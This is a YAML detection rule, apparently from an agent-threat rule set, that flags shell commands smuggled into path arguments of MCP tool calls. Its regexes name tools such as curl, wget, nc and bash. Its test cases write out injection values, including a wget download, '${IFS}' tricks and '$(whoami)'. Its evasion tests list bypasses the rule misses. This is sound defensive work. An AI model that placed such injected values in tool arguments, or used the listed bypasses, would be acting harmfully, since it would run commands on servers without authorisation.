# yaml-language-server: $schema=../../schema/rule.schema.json
schema_version: '0.1'
id: ATR-2026-DRAFT-d3a3785c
rule_version: 1
title: Shell command in a path argument
status: experimental
maturity: experimental
severity: high
author: atrx maintainers
date: '2026/12/25'
detection_tier: pattern
description: >-
  A tool call puts a second shell command in an argument whose name says it is a path. A server that
  builds a command line from that value runs both. People also use ';', '|' and '&' as punctuation
  in file names, so a separator alone is not enough: what follows it must look like a command. The
  patterns read the arguments as JSON and step over escapes in pairs, so an escaped line break is a
  separator and the backslash in a Windows path is not.

references:
  owasp_llm: ['LLM05:2025']
  owasp_agentic: ['ASI05:2026']
  mitre_atlas: ['AML.T0050']
  cwe: ['CWE-78']

tags:
  category: privilege-escalation
  subcategory: path-command-injection
  scan_target: mcp
  confidence: medium

agent_source:
  type: mcp_exchange
  framework: [mcp]
  provider: [any]

detection:
  condition: any
  conditions:
    - description: 'A separator, then a word with a flag, a system path or a redirection'
      field: tool_args
      operator: regex
      value: '(?:path|dir|directory|folder|file|file_?name|cwd|dest|destination)s?"\s{0,4}:\s{0,4}(?:\[[^\]]{0,200})?"(?:[^"\\]|\\.){0,256}(?:[;|`\n]|&&|\\[nr]|\$\()(?:[ \t]|\\t|\$\{?IFS\}?){0,4}(?:[a-z]|/(?:usr/)?s?bin/)[\w.-]{1,20}(?:[ \t]|\\t|\$\{?IFS\}?){1,4}(?:(?:-[a-z]{1,4}|--[a-z][a-z-]{1,20})[\s"=$'']|/(?:etc|tmp|var|usr|s?bin|opt|root|home|dev|proc)[/\s"]|~/|(?:\w{1,40} ?)?>>? ?/)'
    - description: 'A separator, then a program that no one would use as a label, or one named by its full path'
      field: tool_args
      operator: regex
      value: '(?:path|dir|directory|folder|file|file_?name|cwd|dest|destination)s?"\s{0,4}:\s{0,4}(?:\[[^\]]{0,200})?"(?:[^"\\]|\\.){0,256}(?:[;|&`\n]|\\[nr]|\$\()(?:[ \t]|\\t|\$\{?IFS\}?){0,4}(?:whoami|uname|hostname|i[fp]config|netstat|printenv|systeminfo|lsblk|dmesg|(?:calc|cmd|powershell)\.exe|/(?:usr/(?:local/)?)?s?bin/[\w.-]{1,20}) {0,4}(?:["`;|&#<>)\n]|\\[nr"])'
    - description: 'A short command, after a separator that titles don''t put before that word'
      field: tool_args
      operator: regex
      value: '(?:path|dir|directory|folder|file|file_?name|cwd|dest|destination)s?"\s{0,4}:\s{0,4}(?:\[[^\]]{0,200})?"(?:[^"\\]|\\.){0,256}(?:(?:(?:;|&&|\|\||\\[nr]|\n)(?:[ \t]|\\t|\$\{?IFS\}?){0,4}|\|)(?:id|ls|pwd|env|ps|sh|bash|reboot)|(?:\$\(|`) {0,4}(?:id|ls)|(?:&&|\|\||\\[nr]|\n) {0,4}(?:touch|echo|cat) [\w.-]{1,40}|\| {1,4}sh) {0,4}(?:["`;|&#<>)\n]|\\[nr"])'
    - description: 'A separator, then a well-known command with the kind of operand that it takes'
      field: tool_args
      operator: regex
      value: '(?:path|dir|directory|folder|file|file_?name|cwd|dest|destination)s?"\s{0,4}:\s{0,4}(?:\[[^\]]{0,200})?"(?:[^"\\]|\\.){0,256}(?:[;|&`\n]|\\[nr]|\$\()(?:[ \t]|\\t|\$\{?IFS\}?){0,4}(?:(?:ls|rm|curl|wget|nc|sh|bash|python3?|uname)(?:[ \t]|\\t|\$\{?IFS\}?){1,4}-[a-z]{1,4}[\s"]|(?:nc|ncat) [\w.-]{1,60} \d{2,5}\b|(?:curl|wget|ping|nslookup|nc|ncat)(?:[ \t]|\\t|\$\{?IFS\}?){1,4}(?:https?://|\d{1,3}\.\d{1,3}\.\d|[\w.-]{1,60}\.(?:com|net|org|io)\b)|(?:sh|bash|python3?|node|perl)(?:[ \t]|\\t|\$\{?IFS\}?){1,4}[\w./-]{1,60}\.(?:sh|py|js|pl)\b|(?:cat|rm|cp|mv|touch|chmod)(?:[ \t]|\\t|\$\{?IFS\}?){1,4}(?:\.{1,2}/|\.[a-z]|/[a-z]|[*$]|\+x|[0-7]{3} )|(?:sleep(?:[ \t]|\\t|\$\{?IFS\}?){1,4}\d{1,3}|(?:rm|mkdir)(?:[ \t]|\\t|\$\{?IFS\}?){1,4}[\w.-]{1,40}) {0,4}(?:["`;|&#<>)\n]|\\[nr"]))'
  false_positives:
    - 'A label that is also a command and follows '';'' or an unspaced ''|'', as in ''Badge|ID'', or a page title such as ''Network | Hostname''. Matching ignores case.'
    - 'A list of programs in one argument, such as ''/usr/bin/gcc;/usr/bin/clang''.'
    - 'A path that is meant to be expanded by a shell, such as ''logs/$(hostname)''.'

response:
  actions: [alert, snapshot]
  message_template: >-
    A path argument holds a shell command. Check whether the server passes paths to a shell, and
    what ran.

test_cases:
  true_positives:
    - input: '{"path":"/srv/site; du -sh /var"}'
      expected: triggered
      matched_condition: Layer 1
      description: 'Semicolon and a flag, under a plain path key'
    - input: '{"outputDir":"build && tee /etc/motd"}'
      expected: triggered
      matched_condition: Layer 1
      description: 'A system path as the operand'
    - input: '{"paths":["a.txt","b.txt;perl -e 1"]}'
      expected: triggered
      matched_condition: Layer 1
      description: 'The second item of a list'
    - input: '{"file":"x\"; echo hi > /tmp/mark; \""}'
      expected: triggered
      matched_condition: Layer 1
      description: 'Breaks out of the server''s quotes'
    - input: '{"repo_path":"/srv/site | hostname"}'
      expected: triggered
      matched_condition: Layer 2
      description: 'A bare reconnaissance command'
    - input: '{"filename":"shot-$(whoami).png"}'
      expected: triggered
      matched_condition: Layer 2
      description: 'Command substitution'
    - input: '{"cwd":"/srv/site; id #"}'
      expected: triggered
      matched_condition: Layer 3
      description: 'A comment drops the rest of the server''s command'
    - input: '{"path":"cover`id`.jpg"}'
      expected: triggered
      matched_condition: Layer 3
      description: 'Backticks'
    - input: '{"folder":"docs || wget https://example.com/x"}'
      expected: triggered
      matched_condition: Layer 4
      description: 'A download'
    - input: '{"path":"site & ls -l"}'
      expected: triggered
      matched_condition: Layer 4
      description: 'A background separator'
    - input: '{"path":"site\ntouch mark"}'
      expected: triggered
      matched_condition: Layer 3
      description: 'A plain command on a new line'
    - input: '{"path":"a.log; sleep 10"}'
      expected: triggered
      matched_condition: Layer 4
      description: 'A timing probe'
  true_negatives:
    - input: '{"path":"/people/Okafor; Ada CV 2025.pdf"}'
      expected: not_triggered
      description: 'Surname and given name'
    - input: '{"save_path":"/exports/Latency | Dashboards"}'
      expected: not_triggered
      description: 'A page title'
    - input: '{"path":"/forms/Library card | ID"}'
      expected: not_triggered
      description: 'A label after a spaced pipe'
    - input: '{"path":"plan_v3|draft"}'
      expected: not_triggered
      description: 'A label after an unspaced pipe'
    - input: '{"path":"C:\\data\\nid"}'
      expected: not_triggered
      description: 'A backslash before ''n'' is no line break'
    - input: '{"dir":"/usr/bin;/usr/local/bin"}'
      expected: not_triggered
      description: 'A search path'
    - input: '{"filename":"Dog & cat photos.zip"}'
      expected: not_triggered
      description: 'A command name used as a word'
    - input: '{"path":"Budget; notes -old.xlsx"}'
      expected: not_triggered
      description: 'A suffix that looks like a flag'
    - input: '{"path":"Terms & Fees -old copy.pdf"}'
      expected: not_triggered
      description: 'A single ''&'' before a word and a suffix'
    - input: '{"path":"run.sh","content":"cd /tmp; ls -l /etc"}'
      expected: not_triggered
      description: 'The command is in another argument'

evasion_tests:
  - input: '{"path":"/srv/site\n/bin/date"}'
    expected: triggered
    bypass_technique: newline_separator
    notes: 'JSON writes the line break as an escape, which counts as a separator.'
  - input: '{"path":"/srv/site\r\nwhoami"}'
    expected: triggered
    bypass_technique: crlf_separator
    notes: 'The same, with a Windows line ending.'
  - input: '{"path":"/srv/site|uname"}'
    expected: triggered
    bypass_technique: unspaced_pipe
    notes: 'The command name tells this from a label, so no space is needed.'
  - input: '{"path":"a;cat${IFS}/etc/hosts"}'
    expected: triggered
    bypass_technique: ifs_for_space
    notes: 'IFS counts as a space.'
  - input: '{"path":"/srv/site | id"}'
    expected: not_triggered
    bypass_technique: short_command_after_spaced_pipe
    notes: 'It can''t be told from the label in ''Library card | ID''.'
  - input: '{"path":"/srv/site; who''''ami"}'
    expected: not_triggered
    bypass_technique: quote_splitting
    notes: 'The shell drops the quotes; the patterns don''t.'
  - input: '{"path":"././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././././; whoami"}'
    expected: not_triggered
    bypass_technique: long_padding
    notes: 'The separator must be within the value''s first 256 characters.'
  - input: '{"target":"/srv/site; whoami"}'
    expected: not_triggered
    bypass_technique: other_argument_name
    notes: 'Nothing says that this argument is a path.'
